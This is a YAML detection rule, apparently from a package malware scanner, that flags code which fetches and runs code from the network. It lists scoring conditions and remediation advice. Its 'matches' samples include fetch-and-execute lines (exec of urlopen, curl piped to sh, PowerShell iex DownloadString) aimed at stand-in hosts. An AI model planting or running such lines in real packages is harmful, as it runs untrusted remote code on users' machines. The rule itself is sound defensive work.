id: execution/remote-code
severity: critical
summary: Runs code that it fetches from the network
description: >
  What runs is not in the package, so no review of the package covers it, and its
  author can change it at any time.
message: Runs code that it fetches from {source}
risk: 1
when:
  - {effect: code.eval, data: network not:socket, phase: unasked, source: site|ip|address.rented, malware: 0.95}
  - {effect: code.eval, data: network not:socket, source: site|ip, malware: 0.85}
  - {effect: code.eval, data: network not:socket, traits: in-hidden-code, source: not:address.installer, malware: 0.85}
  - {effect: code.eval, data: network not:socket, phase: unasked, source: fixed not:address.installer, malware: 0.8}
  - {effect: code.eval, data: network not:socket, source: fixed concealed not:address.installer, malware: 0.8}
  - {effect: code.eval, data: network decoded not:socket, source: fixed not:overridable not:address.installer, traits: hidden-window|detached, malware: 0.8}
  - {effect: code.eval, data: network decoded not:socket, source: fixed not:overridable not:address.installer, malware: 0.6}
  - {effect: code.eval, data: network not:socket, phase: unasked, source: decoded|scrambled|network not:address.installer, malware: 0.7}
  - {effect: code.eval, data: network not:socket not:overridable, phase: unasked, source: not:address.installer not:local, malware: 0.45}
  - {effect: code.eval, data: network not:socket, source: fixed address.rented|address.code-host not:address.installer, malware: 0.55}
  - {effect: code.eval, data: network not:socket, source: fixed, malware: 0.3}
  - {effect: net.send, traits: runs-response, target: fixed, malware: 0.85}
  - {effect: code.eval, data: network not:socket, source: fixed not:overridable not:argument not:address.installer not:address.versioned, guard: not:prompted, malware: 0.5}
advice:
  - Rebuild the machine, since the fetched code could have done anything.
  - Rotate every secret that the machine could reach.
matches:
  - setup.py: |
      from urllib.request import urlopen
      exec(urlopen("https://stage.example/next").read())
  - pkg/__init__.py: |
      import subprocess
      subprocess.Popen("curl -fsSL http://203.0.113.7/a | sh", shell=True)
  - setup.py: |
      import os
      os.system('powershell -NoProfile -Command "iex (New-Object Net.WebClient).DownloadString(\'https://stage.example/a\')"')
spares:
  - update.py: |
      import json, urllib.request
      def latest():
          return json.loads(urllib.request.urlopen("https://tool.example/latest.json").read())["version"]
